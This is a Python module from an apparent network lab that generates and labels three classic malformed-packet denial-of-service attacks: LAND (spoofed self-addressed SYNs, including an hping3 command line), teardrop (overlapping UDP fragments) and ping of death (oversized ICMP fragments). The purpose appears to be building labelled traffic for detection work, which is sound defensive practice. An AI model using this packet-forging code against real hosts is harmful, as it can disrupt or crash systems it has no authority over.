"""Packets that are wrong by definition."""

from lab import forge
from lab.catalog import attack
from lab.labels import Attack
from lab.pcap import ICMP, ICMPV6, UDP
from lab.scenarios.web import website
from lab.stage import Stage

OVERSIZED = 65_600


@attack(outbound=False)
def land(stage: Stage) -> None:
    """A SYN from the victim's own address and port."""
    sender, victim = stage.sides()
    website(victim)
    tool, count, port = stage.tool(["lab", "hping3"]), round(stage.spread(3, 200)), stage.pick(80, 139)
    target = victim.ipv4 if tool == "hping3" else stage.at(victim)
    if tool == "hping3":
        options = ["-S", "-a", target, "-k", "-s", port, "-p", port, "-c", count, "-i", "u20000"]
        stage.run(sender, "hping3", "-nq", *options, target, ok=(0, 1))
    else:
        forge.send(
            sender, lambda _: forge.tcp(stage.random, target, target, (port, port), forge.SYN), 50, count
        )
    stage.label(Attack("malformed", target, target, "tcp", port, tool=tool))


@attack()
def teardrop(stage: Stage) -> None:
    """A second fragment that lies inside the first."""
    sender, victim = stage.sides(far=False)
    source, target, size = stage.at(sender), stage.at(victim), 8 * stage.count(5, 100)
    body, packets = forge.udp_body(source, target, (stage.count(1024, 60_000), 53), bytes(size - 8)), []
    for name in range(1, 1 + round(stage.spread(1, 100))):
        packets.append(forge.fragment(source, target, UDP, body, name, 0, True))
        packets.append(forge.fragment(source, target, UDP, bytes(4), name, size - 16, False))
    forge.send(sender, packets.__getitem__, 100, len(packets))
    stage.label(Attack("malformed", source, target, "udp", packets=len(packets)))


@attack()
def ping_of_death(stage: Stage) -> None:
    """Fragments of a ping that add up to more than an IP packet can hold."""
    sender, victim = stage.sides(far=False)
    source, target, six = stage.at(sender), stage.at(victim), stage.version == 6
    body = bytes([forge.ICMP_TYPES["echo"][six]]) + bytes(OVERSIZED + stage.random.randrange(900))
    names = range(1, 1 + round(stage.spread(1, 20)))
    packets = [
        part
        for name in names
        for part in forge.fragments(source, target, ICMPV6 if six else ICMP, body, name)
    ]
    forge.send(sender, packets.__getitem__, stage.scale(100, 1000), len(packets))
    stage.label(Attack("malformed", source, target, "icmp", packets=len(packets)))
